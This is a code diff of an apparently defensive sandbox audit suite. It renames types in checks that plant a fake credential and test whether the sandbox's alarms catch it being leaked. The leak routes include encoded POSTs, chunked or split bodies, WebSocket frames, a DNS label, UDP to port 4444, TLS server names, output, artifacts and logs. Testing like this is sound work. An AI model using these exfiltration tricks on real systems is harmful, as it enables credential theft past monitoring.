@@ -13,8 +13,8 @@ from itertools import batched
 
 from tightbox.audits import probe
 from tightbox.audits.attempts import WEBSOCKET, Escape, escape_check, frame, http, stream
-from tightbox.audits.check import Check, Inconclusive, Sighting, missing_alarm
-from tightbox.audits.context import Bench
+from tightbox.audits.check import Check, Detection, Inconclusive, missing_alarm
+from tightbox.audits.context import CheckContext
 from tightbox.audits.lab.namespace import COLLECTOR, FORBIDDEN
 from tightbox.audits.sabotage.catalog import BlindScanner, rules_changed
 from tightbox.evidence.folders import ARTIFACTS_NAME, LOG_NAME, SUMMARY_NAME
@@ -55,55 +55,55 @@ def _leak(channel: str, how: str, host: str, mark: str, *messages: str) -> Escap
     return escape.expecting(severity="critical")
 
 
-def _posted(bench: Bench, channel: str, how: str, body: str) -> Escape:
+def _posted(ctx: CheckContext, channel: str, how: str, body: str) -> Escape:
     # Each has a host of its own, because a credential alarms once for each destination.
-    host = bench.collector()
+    host = ctx.collector()
     return _leak(channel, how, host, body, http(host, "POST", body=body))
 
 
-def _encoded(encodings: Encodings) -> Callable[[Bench], Iterator[Escape]]:
-    def plan(bench: Bench) -> Iterator[Escape]:
-        secret = bench.plant().value.encode()
+def _encoded(encodings: Encodings) -> Callable[[CheckContext], Iterator[Escape]]:
+    def plan(ctx: CheckContext) -> Iterator[Escape]:
+        secret = ctx.plant().value.encode()
         for name, encode in encodings.items():
-            yield _posted(bench, name, f"as {name}", encode(secret).decode("latin-1"))
+            yield _posted(ctx, name, f"as {name}", encode(secret).decode("latin-1"))
 
     return plan
 
 
-def _split(bench: Bench) -> Iterator[Escape]:
-    secret = bench.plant().value
-    yield _posted(bench, "piece", "in part", secret[-16:])
-    yield _posted(bench, "spaced", "with spaces between its letters", " ".join(secret))
-    host = bench.collector()
+def _split(ctx: CheckContext) -> Iterator[Escape]:
+    secret = ctx.plant().value
+    yield _posted(ctx, "piece", "in part", secret[-16:])
+    yield _posted(ctx, "spaced", "with spaces between its letters", " ".join(secret))
+    host = ctx.collector()
     chunks = "".join(f"{len(each):x}\r\n{''.join(each)}\r\n" for each in (*batched(secret, 3), ()))
     message = http(host, "POST", headers={"Transfer-Encoding": "chunked"}, body=chunks)
     yield _leak("chunks", "in chunks of three letters", host, secret, message)
 
 
-def _on_websockets(bench: Bench) -> Iterator[Escape]:
-    secret = bench.plant().value
+def _on_websockets(ctx: CheckContext) -> Iterator[Escape]:
+    secret = ctx.plant().value
     for kind in ("message", "ping"):
-        host, mark = bench.collector(), f"{kind} {secret}"
+        host, mark = ctx.collector(), f"{kind} {secret}"
         opening = http(host, target="/switch/websocket", headers=WEBSOCKET)
         sent = frame(mark, ping=kind == "ping")
         escape = _leak(kind, f"in a WebSocket {kind}", host, mark, opening, sent)
         yield replace(escape, may_connect=True)
 
 
-async def _in_a_name(bench: Bench) -> AsyncIterator[Sighting]:
-    label = bench.plant().value.removeprefix("ghp_").lower()
-    bench.allow(Rule(HostPattern(COLLECTOR, wildcard=True), label="the audit's collector"))
-    async with bench.trial() as trial:
+async def _in_a_name(ctx: CheckContext) -> AsyncIterator[Detection]:
+    label = ctx.plant().value.removeprefix("ghp_").lower()
+    ctx.allow(Rule(HostPattern(COLLECTOR, wildcard=True), label="the audit's collector"))
+    async with ctx.trial() as trial:
         await trial.probe((probe.request, f"http://{label}.{COLLECTOR}/"))
-    if any(label in name for name in bench.lab.resolver.names):
-        yield Sighting("name", "A credential in an allowed name reached the resolver outside.")
+    if any(label in name for name in ctx.lab.resolver.names):
+        yield Detection("name", "A credential in an allowed name reached the resolver outside.")
     elif not trial.alarms(severity="critical", where="dns"):
         yield missing_alarm("A credential in an allowed name")
 
 
-async def _refused(bench: Bench) -> AsyncIterator[Sighting]:
-    secret, unlisted = bench.plant().value, f"{bench.nonce}.test"
-    posing, greeted = bench.collector(), bench.collector()
+async def _refused(ctx: CheckContext) -> AsyncIterator[Detection]:
+    secret, unlisted = ctx.plant().value, f"{ctx.nonce}.test"
+    posing, greeted = ctx.collector(), ctx.collector()
     attempts = {
         "a UDP packet": (FORBIDDEN, (probe.send, FORBIDDEN, 4444, secret, True)),
         "a TLS server name": (posing, (probe.converse, posing, 443, [http(posing)], secret[4:])),
@@ -113,47 +113,47 @@ async def _refused(bench: Bench) -> AsyncIterator[Sighting]:
         ),
     }
     # Where refusals look like no network, such a request is never sent.
-    if bench.task.policy.on_deny is OnDeny.EXPLAIN:
+    if ctx.task.policy.on_deny is OnDeny.EXPLAIN:
         step = probe.converse, unlisted, 80, [http(unlisted, "POST", body=secret)]
         attempts["a request to an unlisted host"] = unlisted, step
-    async with bench.trial() as trial:
+    async with ctx.trial() as trial:
         await trial.probe(*(step for _, step in attempts.values()))
     for carrier, (host, _) in attempts.items():
         if not trial.alarms(host=host):
             raise Inconclusive(f"The log does not show {carrier}, so it may not have been sent.")
         if not trial.alarms(host=host, type="leak", severity="critical"):
-            yield Sighting("unnoticed", f"A credential in {carrier} was not recognised.")
+            yield Detection("unnoticed", f"A credential in {carrier} was not recognised.")
 
 
-async def _in_output(bench: Bench) -> AsyncIterator[Sighting]:
-    secret = bench.plant().value
-    async with bench.trial() as trial:
+async def _in_output(ctx: CheckContext) -> AsyncIterator[Detection]:
+    secret = ctx.plant().value
+    async with ctx.trial() as trial:
         await trial.probe((probe.say, secret))
     if secret.encode() not in trial.printed:
         raise Inconclusive("The probe printed no credential.")
     if not trial.alarms(type="leak", where="output"):
-        yield Sighting("unnoticed", "A credential that a command printed raised no alarm.")
+        yield Detection("unnoticed", "A credential that a command printed raised no alarm.")
 
 
-async def _in_an_artifact(bench: Bench) -> AsyncIterator[Sighting]:
-    secret = bench.plant().value
-    files = {f"{bench.nonce}-clean": "clean", f"{bench.nonce}-leak": secret}
-    bench.live_task = replace(bench.live_task, artifacts=tuple(files))
-    async with bench.trial() as trial:
+async def _in_an_artifact(ctx: CheckContext) -> AsyncIterator[Detection]:
+    secret = ctx.plant().value
+    files = {f"{ctx.nonce}-clean": "clean", f"{ctx.nonce}-leak": secret}
+    ctx.live_task = replace(ctx.live_task, artifacts=tuple(files))
+    async with ctx.trial() as trial:
         await trial.probe(*((probe.append, name, text) for name, text in files.items()))
     kept = [path.read_text() for path in (trial.folder / ARTIFACTS_NAME).iterdir()]
     if secret in kept:
-        yield Sighting("artifact", "A file that holds a credential left as an artifact.")
+        yield Detection("artifact", "A file that holds a credential left as an artifact.")
     elif "clean" not in kept:
         raise Inconclusive("Not even a clean file left as an artifact.")
     elif not trial.alarms(type="leak", where="artifact"):
         yield missing_alarm("A credential in an artifact")
 
 
-async def _in_evidence(bench: Bench) -> AsyncIterator[Sighting]:
-    secret, host = bench.plant().value, bench.collector()
+async def _in_evidence(ctx: CheckContext) -> AsyncIterator[Detection]:
+    secret, host = ctx.plant().value, ctx.collector()
     label = secret.removeprefix("ghp_").lower()
-    async with bench.trial() as trial:
+    async with ctx.trial() as trial:
         await trial.probe(
             (probe.request, f"http://{host}/{secret}"), (probe.request, f"http://{label}.test/")
         )
@@ -161,14 +161,14 @@ async def _in_evidence(bench: Bench) -> AsyncIterator[Sighting]:
         raise Inconclusive("The log does not show the probe's request.")
     for name in (LOG_NAME, SUMMARY_NAME):
         if label in (trial.folder / name).read_text().lower():
-            yield Sighting(name, f"A credential that the sandbox sent was written to {name}.")
+            yield Detection(name, f"A credential that the sandbox sent was written to {name}.")
 
 
-async def _killing(bench: Bench) -> AsyncIterator[Sighting]:
-    secret, host = bench.plant().value, bench.collector(on_leak=OnLeak.KILL)
-    async with bench.trial() as trial:
-        await trial.probe((probe.linger, bench.nonce))
-        count_living = trial.lookout.watch(bench.nonce)
+async def _killing(ctx: CheckContext) -> AsyncIterator[Detection]:
+    secret, host = ctx.plant().value, ctx.collector(on_leak=OnLeak.KILL)
+    async with ctx.trial() as trial:
+        await trial.probe((probe.linger, ctx.nonce))
+        count_living = trial.observer.watch(ctx.nonce)
         if not count_living():
             raise Inconclusive("The probe left no process for the leak to end.")
         # The trial may well end before this probe does.
@@ -176,16 +176,16 @@ async def _killing(bench: Bench) -> AsyncIterator[Sighting]:
             await trial.probe((probe.request, f"http://{host}/", {"X-Note": secret}))
         await trial.events()
         if trial.stopped.is_set():
-            await trial.enclosure.emptied()
+            await trial.backend.emptied()
         has_survived = bool(count_living())
     if not trial.alarms(type="leak", host=host):
         raise Inconclusive("The log does not show the probe's leak.")
     if has_survived:
-        yield Sighting("process", "A process ran on after a leak under on_leak: kill.")
+        yield Detection("process", "A process ran on after a leak under on_leak: kill.")
 
 
 def _blind(
-    id: str, claim: str, attempt: Callable[[Bench], AsyncIterator[Sighting]], *channels: str
+    id: str, claim: str, attempt: Callable[[CheckContext], AsyncIterator[Detection]], *channels: str
 ) -> Check:
     return Check(id, claim, attempt, BlindScanner(), channels)
 
